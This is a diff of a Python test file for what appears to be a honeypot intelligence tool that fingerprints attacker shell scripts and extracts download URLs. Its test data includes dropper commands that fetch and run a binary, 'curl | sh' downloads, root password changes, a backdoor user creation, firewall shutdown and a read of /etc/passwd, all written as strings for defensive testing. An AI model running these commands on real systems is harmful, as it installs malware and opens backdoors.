@@ -16,9 +16,15 @@ from vedette_intel.traps import behaviours, scripts
         ['bash -c "uname -a; hostname; uptime; cat /etc/os-release; id"'],
         ["curl -s https://ipinfo.io/org; sudo lspci | grep -i vga; nvidia-smi -q | head"],
         ["service iptables stop"],
+        ["cat /etc/os-release", "python3 --version", "docker ps -a", "systemctl status sshd"],
+        ["curl --version; wget --version; sudo -u root cat /etc/passwd; crontab -l"],
+        ["for i in a b; do uname -a; done; while true; do uptime 2>/tmp/errors; done"],
+        ['bash -c "uname -a; id; hostname; uptime; free -m" 2>/dev/null'],
+        ["curl -fsSL https://www.google.com/generate_204 -o /dev/null --silent"],
+        ["cd /tmp || cd /var/run; wget http://192.0.2.1/bins/mips; chmod 777 mips; ./mips"],
     ],
 )
-def test_everyday_commands_are_not_distinctive(commands):
+def test_everyday_commands_and_bare_droppers_are_not_distinctive(commands):
     assert scripts.distinctive(commands) is None
 
 
@@ -27,11 +33,12 @@ def test_random_parts_are_masked_and_the_rest_tells_scripts_apart():
         return scripts.distinctive(
             [
                 f"cd /tmp; wget http://{address}/bins/{name}; chmod 777 {name}; {last} {name}",
-                f'echo "root:{password}"|chpasswd',
+                f'echo "root:{password}"|chpasswd; useradd helpdesk -p {password}',
             ]
         )
 
-    assert script("203.0.113.5", "x8Kq2", "apple") == script("198.51.100.77:81", "qzrtxb", "Zq1")
+    assert script("203.0.113.5", "x8Kq2", "apple") is not None
+    assert script("203.0.113.5", "x8Kq2", "apple") == script("198.51.100.77:81", "oatiru", "Zq1")
     assert script("203.0.113.5", "x8Kq2", "apple") != script("203.0.113.5", "x8Kq2", "a", "perl")
 
 
@@ -44,10 +51,11 @@ def test_encoded_blobs_and_keys_are_not_masked_away():
 
 def test_fetched_addresses_leave_out_output_files_variables_and_what_is_harmless():
     command = (
-        "wget -O /tmp/a.b/c http://203.0.113.5/a.sh; curl -s 198.51.100.2:81/b | sh; "
+        "wget -O /tmp/a.b/c http://203.0.113.5/a.sh>log; wget -qO- http://f.example/ip | head; "
+        "curl -e http://g.example/ -s 198.51.100.2:81/b | sh; "
         "wget http://$host/c; curl ifconfig.me/ip; wget http://127.0.0.1/d; cat http://e.example/"
     )
-    urls = filter(None, map(scripts.download, scripts.fetched([command])))
+    urls = filter(None, map(scripts.download, scripts.fetched([command], kept=True)))
     assert [url.value for url in urls] == ["http://203.0.113.5/a.sh", "http://198.51.100.2:81/b"]
 
 
